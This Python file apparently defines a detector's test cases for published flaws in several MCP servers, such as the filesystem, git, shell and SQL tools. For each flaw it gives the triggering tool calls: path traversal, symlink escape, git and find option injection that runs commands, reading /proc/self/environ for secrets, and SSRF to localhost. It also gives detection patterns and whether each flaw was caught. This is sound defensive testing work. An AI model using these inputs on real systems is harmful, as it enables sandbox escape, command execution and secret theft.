"""The published flaws, and what tripline is recorded to make of each."""

from model import DECOY, Call, Flaw, Pair

SITE = "{{documents}}/site"
COMMIT = "git init -q && git add . && git -c user.name=a -c user.email=a@example.test commit -qm start --allow-empty"
REPOSITORY = f"mkdir -p {SITE} && cd {SITE} && echo A shop. >README.md && {COMMIT}"

FILES = Pair(
    "files",
    "npm",
    "@modelcontextprotocol/server-filesystem",
    flawed="2025.3.28",
    fixed="2025.7.1",
    pins=["zod@3.25.76"],
    command=f"mcp-server-filesystem {SITE}",
    allowed=[],
    control=("read_file", {"path": f"{SITE}/index.md"}),
    flaws=[
        Flaw(
            "CVE-2025-53110",
            "`site-old` counts as inside `site`",
            [("read_file", {"path": f"{SITE}-old/key.md"})],
            plant="cp -r vault site-old",
            pattern="^path-prefix",
            recorded="found",
        ),
        Flaw(
            "CVE-2025-53109",
            "a link leads out of the folder",
            [("write_file", {"path": f"{SITE}/out", "content": "x"})],
            plant='ln -s "$PWD/marker" site/out',
            pattern="^path-link",
            recorded="found",
        ),
    ],
)

GIT = Pair(
    "git",
    "pypi",
    "mcp-server-git",
    flawed="2025.7.1",
    fixed="2026.1.14",
    # Later versions of this library refuse the path that `git_add` passes on.
    pins=["GitPython==3.1.45"],
    setup=REPOSITORY,
    command=f"mcp-server-git --repository {SITE}",
    allowed=[],
    control=("git_status", {"repo_path": SITE}),
    flaws=[
        Flaw(
            "CVE-2025-68143",
            "`git_init` makes a repository anywhere",
            [("git_init", {"repo_path": "{{documents}}/marker"})],
            pattern="git_init",
            recorded="found",
        ),
        Flaw(
            "CVE-2025-68144",
            "git reads a revision as an option",
            [("git_diff", {"repo_path": SITE, "target": "--output={{documents}}/marker"})],
            pattern='git_(diff|checkout) .*"-',
            recorded="missed",
        ),
        Flaw(
            "CVE-2025-68145",
            "`--repository` is not enforced",
            [("git_show", {"repo_path": "{{documents}}/vault", "revision": "HEAD"})],
            plant=f"cd vault && {COMMIT}",
            pattern=r"^(plain attack|other-tool|path-[a-z-]+): (?!.*git_init)(?!.*files\W+[^\]]*(\.\.|vault))",
            recorded="missed",
        ),
        Flaw(
            "CVE-2026-27735",
            "`git_add` stages a file from outside",
            [
                ("git_add", {"repo_path": SITE, "files": ["../vault/key.md"]}),
                ("git_diff_staged", {"repo_path": SITE}),
            ],
            pattern=r"git_add .*files\W+[^\]]*(\.\.|vault)",
            recorded="missed",
        ),
    ],
)


def shell(*words: str) -> Call:
    return "shell_execute", {"command": list(words), "directory": SITE}


PROGRAMS = ["ls", "cat", "grep", "find", "git"]
SHELL = Pair(
    "shell",
    "pypi",
    "mcp-shell-server",
    flawed="1.0.3",
    fixed="1.1.12",
    setup=REPOSITORY,
    env={"ALLOW_COMMANDS": ",".join(PROGRAMS), "SHOP_TOKEN": DECOY},
    command="mcp-shell-server",
    allowed=[f"shell_execute.command={name}" for name in PROGRAMS],
    control=shell("ls"),
    flaws=[
        Flaw(
            "release 1.0.4",
            "a program gets the server's secrets",
            [shell("cat", "/proc/self/environ")],
            pattern="environ|printenv",
            recorded="missed",
        ),
        Flaw(
            "release 1.0.4",
            "`find -exec` starts any program",
            [shell("find", ".", "-maxdepth", "0", "-exec", "touch", "../marker", "{}", "+")],
            pattern="find.*-exec",
            recorded="missed",
        ),
        Flaw(
            "release 1.0.4",
            "a redirection writes outside the folder",
            [shell("ls", ">", "../marker")],
            pattern='">>?"',
            recorded="missed",
        ),
        Flaw(
            "CVE-2026-85735",
            "`git -c` starts any program",
            [shell("git", "-c", "core.fsmonitor=touch ../marker", "status")],
            pattern=r"git\W+-c",
            recorded="found",
        ),
        Flaw(
            "GHSA-88qq-fvcm-92qq",
            "`find -fprintf` writes any file",
            [shell("find", ".", "-maxdepth", "0", "-fprintf", "../marker", "x")],
            pattern="find.*-f(print|ls)",
            recorded="missed",
        ),
    ],
)


def web(name: str, flawed: str, fixed: str, env: dict[str, str], flaw: Flaw) -> Pair:
    return Pair(
        name,
        "npm",
        "mcp-searxng",
        flawed,
        fixed,
        env={"SEARXNG_URL": "{{sink_url}}", **env},
        command="mcp-searxng",
        allowed=[],
        control=("searxng_web_search", {"query": "teapots"}),
        flaws=[flaw],
    )


WEB = web(
    "web",
    flawed="1.1.1",
    fixed="1.8.0",
    env={},
    flaw=Flaw(
        "CVE-2026-54688",
        "it fetches a private address",
        [("web_url_read", {"url": "http://127.0.0.1:{{port}}/private"})],
        pattern="^plain attack: .*web_url_read",
        recorded="found",
    ),
)

WEB_HARDENED = web(
    "web-hardened",
    flawed="1.1.1",
    fixed="1.8.0",
    env={"MCP_HTTP_HARDEN": "true"},
    flaw=Flaw(
        "CVE-2026-54689",
        "another spelling of a private address passes",
        [("web_url_read", {"url": "http://[::ffff:127.0.0.1]:{{port}}/private"})],
        pattern=r"web_url_read.*(::ffff:|0\.0\.0\.0)|^\S*redirect",
        recorded="found",
    ),
)

DATABASE = "create table orders (id integer primary key, item text); insert into orders values (1, 'teapot')"
READ_ONLY = """[[sources]]
id = "shop"
dsn = "sqlite://'$PWD'/shop.db"
[[tools]]
name = "execute_sql"
source = "shop"
readonly = true
"""
SQL = Pair(
    "sql",
    "npm",
    "@bytebase/dbhub",
    flawed="0.22.3",
    fixed="0.24.0",
    setup=f'python3 -c "import sqlite3, sys; sqlite3.connect(\'shop.db\').executescript(sys.argv[1])" "{DATABASE}"'
    f" && echo '{READ_ONLY}' >dbhub.toml",
    command="dbhub --config dbhub.toml",
    allowed=["execute_sql.sql=select * from orders"],
    control=("execute_sql", {"sql": "select * from orders"}),
    flaws=[
        Flaw(
            "release 0.22.6",
            "a `PRAGMA` writes in read-only mode",
            [
                ("execute_sql", {"sql": f"PRAGMA user_version = {DECOY}"}),
                ("execute_sql", {"sql": "select * from pragma_user_version"}),
            ],
            pattern="(?i)pragma",
            recorded="missed",
        ),
    ],
)

NOTES = Pair(
    "notes",
    "npm",
    "@bitbonsai/mcpvault",
    flawed="0.11.0",
    fixed="0.16.0",
    command=f"mcpvault {SITE}",
    allowed=[],
    control=("read_note", {"path": "index.md"}),
    flaws=[
        Flaw(
            "CVE-2026-57442",
            "`.git` is denied only at the top of the folder",
            [("read_note", {"path": "tools/.git/config"})],
            plant="mkdir -p site/tools/.git && cp vault/key.md site/tools/.git/config",
            pattern=r"\w/(\.git|\.obsidian|node_modules)/",
            recorded="missed",
        ),
        Flaw(
            "pull request 111",
            "`..` leads into a denied folder",
            [("read_note", {"path": "a/../.obsidian/key.md"})],
            plant="cp -r vault site/.obsidian",
            pattern=r"\.\./(\.git|\.obsidian|node_modules)/",
            recorded="missed",
        ),
    ],
)

AGENT = Pair(
    "agent",
    "pypi",
    "praisonaiagents",
    flawed="1.5.112",
    fixed="1.7.17",
    pins=["openai==1.109.1", "distro==1.9.0", "jiter==0.21.0", "sniffio==1.3.1", "tqdm==4.70.2"],
    tools="praisonaiagents.tools.file_tools",
    env={"DO_NOT_TRACK": "true", "PRAISONAI_TELEMETRY_DISABLED": "true", "PRAISONAI_AUTO_APPROVE": "true"},
    command="python3 agent.py {{turn}}",
    allowed=["read_file.filepath=.", "write_file.filepath=.", "list_files.directory=."],
    control=("read_file", {"filepath": "index.md"}),
    flaws=[
        Flaw(
            "CVE-2026-35615",
            "a path is checked for `..` after that is removed",
            [("write_file", {"filepath": f"{SITE}/../marker", "content": "x"})],
            pattern="(read|write)_file",
            recorded="found",
        ),
        Flaw(
            "CVE-2026-40152",
            "a glob pattern lists another folder",
            [("list_files", {"directory": ".", "pattern": "../vault/*"})],
            plant=f"touch vault/{DECOY}",
            pattern=r'list_files .*"pattern":"[^"]*\.\.',
            recorded="missed",
        ),
    ],
)

PAIRS = {pair.name: pair for pair in (FILES, GIT, SHELL, WEB, WEB_HARDENED, SQL, NOTES, AGENT)}
